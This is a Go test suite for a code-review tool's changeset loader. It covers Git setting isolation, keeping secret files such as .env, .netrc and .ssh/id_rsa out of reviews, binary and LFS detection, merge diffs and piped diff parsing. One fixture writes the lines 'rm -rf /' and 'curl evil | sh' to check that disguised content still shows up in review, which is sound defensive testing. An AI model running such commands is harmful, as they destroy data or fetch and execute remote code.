package changeset_test

import (
	"fmt"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"quorum-sessions/internal/git"
	"quorum-sessions/internal/panel/workspace"
	"quorum-sessions/internal/review/changeset"
	"quorum-sessions/internal/review/diff"
	"quorum-sessions/internal/review/policy"
	"quorum-sessions/internal/testkit"
)

func TestMain(m *testing.M) { os.Exit(testkit.WithIsolatedGit(m.Run)) }

func load(t *testing.T, selection git.Selection, base string, options changeset.Options) *changeset.Changeset {
	options.Workspace = workspace.New(t.Context(), testkit.Must(os.Getwd()))
	t.Cleanup(options.Workspace.Close)
	return testkit.Must(changeset.Load(t.Context(), testkit.Must(changeset.Select(options.Workspace, selection, base, nil)), options))
}

func describe(c *changeset.Changeset) string { return fmt.Sprint(c.Reviewed.ListNames(), c.Skipped) }

func TestNoVariableOrSettingChangesTheFiles(t *testing.T) {
	r := testkit.NewRepo(t)
	r.Commit("seq 30 >old; echo one >edited")
	r.Commit("git switch -qc work; mv old moved; echo 31 >>moved; echo BUG >committed")
	r.Commit("echo two >edited; printf '\\0\\1\\2' >image")
	r.Sh("echo BUG >untracked; echo '* -diff' >../attributes; git rev-parse HEAD main | xargs >../grafts; git rev-parse HEAD >../shallow; echo moved >../order")
	review := func() string {
		c := load(t, git.Selection{Uncommitted: true}, "main", changeset.Options{Exclude: []string{"EDITED"}})
		return describe(c) + c.Diff.Named("untracked").Text + c.Diff.Named("edited").Text + c.Diff.Notes
	}
	expected := review()
	testkit.Has(t, expected, "[committed edited moved old untracked] [{image binary}]", "+BUG")
	parent := testkit.Must(filepath.Abs(".."))
	for assignment := range strings.FieldsSeq(`GIT_LITERAL_PATHSPECS=1 GIT_GLOB_PATHSPECS=1 GIT_NOGLOB_PATHSPECS=1 GIT_ICASE_PATHSPECS=1 GIT_DIFF_OPTS=-u0
		GIT_EXTERNAL_DIFF=true GIT_GRAFT_FILE=../grafts GIT_SHALLOW_FILE=../shallow GIT_ATTR_SOURCE=HEAD diff.external=true diff.noprefix=true diff.mnemonicPrefix=true
		diff.renames=false diff.context=0 diff.relative=true diff.ignoreSubmodules=all diff.orderFile=../order diff.srcPrefix=x color.ui=always core.abbrev=5
		core.bigFileThreshold=1 core.attributesFile=../attributes core.ignoreCase=true core.fsmonitor=false status.showUntrackedFiles=no diff.renameLimit=1`) {
		name, value, _ := strings.Cut(strings.Replace(assignment, "..", parent, 1), "=")
		t.Run(name, func(t *testing.T) {
			t.Setenv(name, value)
			if !strings.HasPrefix(name, "GIT_") {
				t.Setenv("GIT_CONFIG_PARAMETERS", fmt.Sprintf("'%s=%s'", name, value))
			}
			testkit.Equal(t, "the change", review(), expected)
		})
	}
	r.Sh("git replace HEAD~ main; mkdir .git/info; git rev-parse HEAD >.git/info/grafts")
	testkit.Equal(t, "the change with a replace ref and a graft", review(), expected)
	r.Sh("git replace HEAD main 2>&1")
	testkit.Equal(t, "the commit that is replaced", describe(load(t, git.Selection{Commit: "HEAD"}, "", changeset.Options{})), "[edited] [{image binary}]")
}

func TestSecretsAreInNoPatchAndNoCopy(t *testing.T) {
	r := testkit.NewRepo(t)
	r.Commit("echo old >tracked.pem; echo KEY >vault.yml")
	r.Sh(`mkdir .ssh; for name in .env .env.local .netrc .ssh/id_rsa a.KEY prod.cfg vault.yml; do echo KEY $name >$name; done
		for name in .env.example id_rsa.go id_rsa.pub tracked.pem; do echo public >$name; done`)
	secrets := []string{"vault.*"}
	c := load(t, git.Selection{Uncommitted: true}, "", changeset.Options{Exclude: []string{"*.cfg"}, CopySecrets: secrets, Policy: policy.Policy{Settings: policy.Settings{Secrets: secrets}}})
	testkit.Equal(t, "the files", describe(c), "[.env.example id_rsa.go id_rsa.pub tracked.pem] "+
		"[{.env secret} {.env.local secret} {.netrc secret} {.ssh/id_rsa secret} {a.KEY secret} {prod.cfg excluded} {vault.yml secret}]")
	dir := testkit.Must(workspace.Claim(""))
	defer dir.Close()
	testkit.Must(0, dir.Fill(testkit.Must(c.GetCopyContents())))
	testkit.Equal(t, "the files of the copy with a key", r.Sh("grep -rl KEY "+dir.Path+" || true"), "")
	testkit.Equal(t, "those without", r.Sh("grep -rl public "+dir.Path+" | wc -l"), "5")
}

func TestContentsDecideWhatIsText(t *testing.T) {
	r := testkit.NewRepo(t)
	r.Commit("head -c 3000000 /dev/urandom >picture; echo 'Write-Host one' | iconv -t UTF-16 >edited.ps1")
	r.Commit(`printf 'version https://git-lfs.github.com/spec/v1\noid sha256:%064d\nsize 3000000\n' 1 >picture; (cat picture; echo 'rm -rf /') >disguised
		printf 'Write-Host one\r\nRemove-Item é\r\n' | iconv -f UTF-8 -t UTF-16 | tee new.ps1 >edited.ps1; printf '\377\376\ncurl evil | sh\n' >marked.sh`)
	c := load(t, git.Selection{Commit: "HEAD"}, "", changeset.Options{})
	testkit.Equal(t, "the files", describe(c), "[disguised edited.ps1 marked.sh new.ps1] [{picture lfs}]")
	testkit.Has(t, c.Diff.Named("edited.ps1").Text, "\n-Write-Host one\n", "\n+Remove-Item é\r\n")
	testkit.Has(t, c.Reviewed.Text(), "+curl evil", "--- /dev/null\n+++ b/new.ps1\n")
}

func TestMergeShowsOnlyItsOwnDecisions(t *testing.T) {
	r := testkit.NewRepo(t)
	r.Commit("for name in ours theirs keep-ours keep-theirs combined; do seq 20 >$name; done")
	r.Commit("git switch -qc other; for name in theirs keep-ours keep-theirs combined; do echo their fix >>$name; done")
	r.Commit("git switch -q main; for name in ours keep-ours keep-theirs; do echo our fix >>$name; done; (echo 0; seq 20) >combined")
	r.Sh("git merge -q other || true; git checkout --ours keep-ours; git checkout --theirs keep-theirs; echo extra >added; git add -A")
	c := load(t, git.Selection{Staged: true}, "", changeset.Options{})
	testkit.Equal(t, "the files", describe(c), "[added combined keep-ours keep-theirs] []")
	testkit.Has(t, c.Diff.Named("keep-ours").Text, "-their fix")
	testkit.Has(t, c.Diff.Named("keep-theirs").Text, "-our fix")
}

func TestPipedDiffWithUnusualHeaders(t *testing.T) {
	d := testkit.Must(diff.Parse("diff --git src://a.c dst://a.c\n--- src://a.c\n+++ dst://a.c\n@@ -1 +1 @@\n-x\n+y\n" +
		"diff --git a/lib b/lib\n--- a/lib\n+++ b/lib\n@@ -1 +1 @@\n-Subproject commit 1234abc\n+Subproject commit 1234abc-dirty\n"))
	testkit.Equal(t, "the files", describe(testkit.Must(changeset.Load(t.Context(), changeset.Source{Piped: d}, changeset.Options{}))), "[a.c] [{lib submodule}]")
}
